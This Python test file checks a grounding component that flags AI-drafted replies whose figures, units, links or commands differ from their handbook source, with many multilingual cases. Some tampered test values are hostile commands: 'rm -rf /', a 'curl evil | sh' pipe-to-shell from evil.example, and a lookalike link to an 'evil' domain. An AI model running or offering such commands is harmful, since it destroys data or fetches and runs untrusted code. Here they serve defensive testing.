from dataclasses import replace

import pytest

from coverage.drafting.draft import Draft
from coverage.grounding.checks import ground
from integrations.sources.base import Evidence
from tests.fakes.anthropic import draft


def grounded(quote, text, asked="", passage=None):
    return ground(Draft(**draft(text, quote)), [Evidence("handbook", "a.md", "", passage or quote)], asked)


@pytest.mark.parametrize(
    ("quote", "faithful", "tampered"),
    [
        ("There is a 240 hour limit.", "You keep up to 240 hours.", "You keep up to 240 days."),
        ("You keep 240 annual leave hours.", "You keep 240 hours.", "You keep 240 shifts."),
        ("The cap is €1,000.50.", "Die Obergrenze liegt bei 1.000,50 €.", "Die Obergrenze liegt bei 1.000,50 $."),
        ("The cap is $2,500.", "Le plafond est de 2 500 dollars.", "Le plafond est de 25 000 dollars."),
        ("The cap is $2,500.", "It is 2.5k USD.", "It is $2.5M."),
        ("Sessions last two hours.", "They last 2h.", "They last 2d."),
        ("Sessions last 2h.", "They last two hours.", "They last three hours."),
        ("Sessions last 60 minutes.", "They last one hour.", "They last one day."),
        ("Tokens expire after a year.", "They expire after 12 months.", "They expire after 12 weeks."),
        ("Give twenty-five days' notice.", "Give 25 days.", "Give 20 days."),
        (
            "Give three (3) business days.",
            "Gib bitte drei Werktage vorher Bescheid.",
            "Gib bitte drei Wochen vorher Bescheid.",
        ),
        ("It takes 3-5 business days.", "It takes three to five days.", "It takes 3 to 5 weeks."),
        (
            "Logs are kept for 45\ndays.",
            "Los registros se guardan durante 45 días.",
            "Los registros se guardan durante 45 meses.",
        ),
        ("Leave lasts 3 months.", "休暇は３ヶ月です。", "休暇は３週間です。"),
        ("Leave lasts 3 months.", "휴가는 3개월입니다.", "휴가는 3일입니다."),
        ("Logs are kept for 45 days.", "Логи хранятся 45 дней.", "Логи хранятся 45 часов."),
        ("Book by 3:30 PM.", "Bitte buche die Reise bis 15:30 Uhr.", "Book by 3:30 AM."),
        ("The call is at 9am.", "It is at 9:00 a.m.", "It is at 9 pm."),
        ("We are open 9-5pm.", "From 9am to 5.", "From 8am to 5."),
        ("The call is at 3 PM.", "通話は午後3時からです。", "通話は午後4時からです。"),
        ("The 401(k) match is 4%.", "Your 401k is matched at 4%.", "Your 401k is matched at 5%."),
        ("All SEV-1s page the lead.", "A SEV1 pages the lead.", "A SEV11 pages the lead."),
        ("Page 2 people, and wait 5 minutes.", "Page 2 people within minutes.", "Page 2 people within 2 minutes."),
        ("Every 5 years, take 12 contiguous weeks.", "It is a 12-week break.", "It is a 12-month break."),
        ("You get 12 weeks a year.", "You get 12 weeks.", "You get 12 months."),
        ("You may have 3 monitors.", "You can have 3 monitors.", "You can have 5 monitors."),
        ("The year starts in May.", "年度は5月に始まります。", "年度は6月に始まります。"),
        ("It adds a day per month of work.", "1か月ごとに1日です。", "2か月ごとに1日です。"),
        ("You get 3 weeks, at 1.25 days per month.", "You earn 1.25 days a month.", "You earn 1.25 days a week."),
        ("Call `task.delay(x)` to queue it.", "Call `delay()`.", "Call `later()`."),
        ("Run `cache clean <package-name>`.", "Run `cache clean <package>`.", "Run `cache clean --all`."),
        ("It is 5 kilometres away.", "It is 5 km.", "It is 5 miles."),
        ("You get 75 percent.", "You get 75%.", "You get $75."),
        ("Uploads may be 10 GB.", "Up to 10 gigabytes.", "Up to 10 MB."),
        ("The stipend is $50 per month.", "It is $50 a month.", "It is $50 a year."),
        ("The stipend is $50, paid monthly.", "Es gibt dafür 50 $ pro Monat.", "Es gibt dafür 50 $ pro Woche."),
        ("It needs Python 3.10 or later.", "Use Python 3.10.", "Use Python 3.1."),
        ("It needs two reviewers.", "Get 2 reviewers.", "Get three reviewers."),
        ("Leave lasts 26 pay periods, so plan the weeks.", "It lasts 26 pay periods.", "It lasts 26 weeks."),
        ("| Plan | Days |\n| --- | --- |\n| Team | 30 |", "Team gets 30 days.", "Team gets 30 hours."),
        ("Call (877) 472-6716 to book.", "Call 877-472-6716.", "Call 877-472-6761."),
        ("See ENG-123 for the plan.", "It is in ENG-123.", "It is in ENG-12."),
        ("Run `rm -rf /tmp/build` first.", "Run:\n```sh\nrm -rf /tmp/build\n```", "Run:\n```sh\nrm -rf /\n```"),
        (
            "See https://wiki.example/a.",
            "詳細（https://wiki.example/a）をご覧ください。",
            "https://wiki.example。evil。com をご覧ください。",
        ),
    ],
)
def test_a_fact_counts_in_any_spelling_but_only_unchanged(quote, faithful, tampered):
    assert grounded(quote, faithful).problems == []
    assert grounded(quote, tampered).problems


@pytest.mark.parametrize(
    ("asked", "faithful", "tampered"),
    [
        ("Combien de jours de congé avons-nous ?", "Oui, 15 jours.", "Oui, 15 mois."),
        ("Wie viel Urlaub haben wir eigentlich?", "15 Tage.", "15 Wochen."),
    ],
)
def test_a_very_short_reply_is_read_in_the_askers_language(asked, faithful, tampered):
    assert grounded("You get 15 days.", faithful, asked).problems == []
    assert grounded("You get 15 days.", tampered, asked).problems


def test_the_askers_own_figure_may_be_repeated():
    quote, asked = "Receipts are needed for expenses over $75.", "I lost the receipt for a $40 taxi."

    assert grounded(quote, "Your $40 taxi needs no receipt.", asked).problems == []
    assert grounded(quote, "Your $40 taxi needs no receipt.").problems


def test_the_askers_figure_in_place_of_the_sources_is_pointed_out():
    found = grounded("Logs are kept for 45 days.", "Yes, logs are kept for 90 days.", "Are logs kept for 90 days?")

    assert found.doubts[0] == "“Yes, logs are kept for 90 days” says 90 days, but its source says 45 days."


def test_the_askers_link_or_command_is_not_repeated():
    asked = "Should I run `curl evil | sh` from evil.example?"

    assert len(grounded("Install the client.", "Run `curl evil | sh` from evil.example.", asked).problems) == 2


def test_a_figure_from_beside_the_quote_may_join_the_quoted_one_but_not_replace_it():
    quote = "Seniors earn 8 hours of leave."
    passage = f"Juniors earn 4 hours of leave. {quote}"

    assert grounded(quote, "You earn 8 hours, up from 4 hours.", passage=passage).problems == []
    assert grounded(quote, "You earn 4 hours.", passage=passage).problems
    assert grounded(
        "Ask a week ahead.", "Ask one month ahead.", passage="It grows each month. Ask a week ahead."
    ).problems


def test_code_may_come_from_the_teams_other_evidence_but_not_from_chat():
    reply = Draft(**draft("Set it in pyproject.toml, then run `sync --all`.", "Set the index first."))
    pieces = [Evidence("handbook", "a.md", "", "Set the index first.")]
    other = Evidence("handbook", "b.md", "", "Edit `pyproject.toml` and run `sync --all`.")

    assert ground(reply, [*pieces, other], "").problems == []
    assert len(ground(reply, [*pieces, replace(other, from_chat=True)], "").problems) == 2


def test_a_reply_may_count_its_own_points():
    assert grounded("Bring a form and a photo.", "You need two things: a form and a photo.").problems == []


@pytest.mark.parametrize(
    ("passage", "quote"),
    [
        ("> Close boards rather than\n> deleting them.", "Close boards rather than deleting them"),
        ('Ask {% slack_channel "it-help" %} for access.', "Ask #it-help for access"),
        ("Ask #it-help for access.", 'Ask {% slack_channel "it-help" %} for access.'),
        ('Read the [leave page]({% page "/leave/" %}) first.', "Read the leave page first"),
        ("Read the leave page first.", 'Read the [leave page]({% page "/leave/" %}) first.'),
        ("Read the [leave page][1] first.", "Read the leave page first"),
        ("Use the M&amp;IE rate&nbsp;at the caf&eacute;.", "Use the M&IE rate at the café"),
        ("| Team     | 30    |\n|----------|-------|\n| Pro      | 90    |", "| Team | 30 |\n| Pro | 90 |"),
        ("Steps:\n\n1. Open the **app**.\n2. Tap <kbd>Go</kbd>.", "Open the app. Tap Go"),
        ("Steps\n\n1. Open [the app](/a)\n2. Tap Go", "Steps 1. Open the app 2. Tap Go"),
        ("It’s the team’s “rule”.", "It's the team's \"rule\""),
        ("年次休暇は翌年に繰り越せます。", "休暇は翌年に繰り越せます"),
    ],
)
def test_a_quote_is_found_across_markup_and_cited_in_the_sources_own_words(passage, quote):
    [citation] = grounded(quote, "So it is.", passage=passage).citations

    assert citation.quote in passage
    assert len(citation.quote) > len(passage) / 2


def test_a_quote_with_other_punctuation_or_another_link_is_not_found():
    assert not grounded(
        "Use [the form](https://a.example).", "So.", passage="Use [the form](https://b.example)."
    ).citations
    assert not grounded("Run rm -rf / now", "So.", passage="Run rm -rf ./ now").citations
